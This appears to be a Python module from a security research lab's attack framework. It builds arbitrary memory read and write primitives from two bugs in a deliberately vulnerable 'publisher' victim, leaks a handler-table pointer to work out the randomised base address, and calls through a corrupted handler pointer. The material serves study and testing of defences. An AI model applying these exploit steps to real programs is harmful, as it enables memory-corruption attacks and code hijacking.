"""What the attacks on the publisher share: its two bugs, as reads and writes by address.

Both bugs count from the draft, which is a global. So other globals are reached without knowing the
base, and only an attack that needs a code address or the stack has to leak it.
"""

from dataclasses import dataclass
from typing import Self

from rewritelab.attacks.anatomy import Image
from rewritelab.attacks.model import Attacker, AttackStopped, Channel
from rewritelab.attacks.survey import PAGE_SIZE, WORD
from rewritelab.attacks.victims.publisher import Publisher
from rewritelab.isa.elf import ElfFile

_FIRST_HANDLER = "get_length"


@dataclass(frozen=True)
class Foothold:
    """A publisher that is within `edit`. Addresses are those of `image`."""

    publisher: Publisher
    image: Image

    @classmethod
    def enter(cls, channel: Channel, copy: ElfFile) -> Self:
        publisher = Publisher(channel)
        publisher.edit()
        return cls(publisher, Image(copy, 0))

    def read(self, address: int, size: int) -> bytes:
        return self.publisher.read(address - self.image.address("draft"), size)

    def write(self, address: int, data: bytes) -> None:
        self.publisher.write(address - self.image.address("draft"), data)

    def word(self, address: int) -> int:
        return int.from_bytes(self.read(address, WORD.size), "little")

    def located(self) -> Self:
        """With the true base, which the first pointer in the table of handlers gives away."""
        pointer = self.word(self.image.address("variables"))
        base = self.image.base + pointer - self.image.address(_FIRST_HANDLER)
        if base % PAGE_SIZE:
            raise AttackStopped(f"the pointer does not lead to {_FIRST_HANDLER}")
        return type(self)(self.publisher, Image(self.image.elf, base))


def leak_the_base(attacker: Attacker) -> Foothold:
    """Connects to the target."""
    with attacker.attempting("leak a pointer"):
        target = Foothold.enter(attacker.connect(), attacker.copy).located()
    attacker.did("leak a pointer", f"the first handler shows the base, {target.image.base:#x}")
    return target


def call_handler(attacker: Attacker, target: Foothold, index: int) -> None:
    target.publisher.save()
    attacker.did("call", f"`get {index}` calls through the pointer")
    target.publisher.ask(f"get {index}")
    target.publisher.quit()
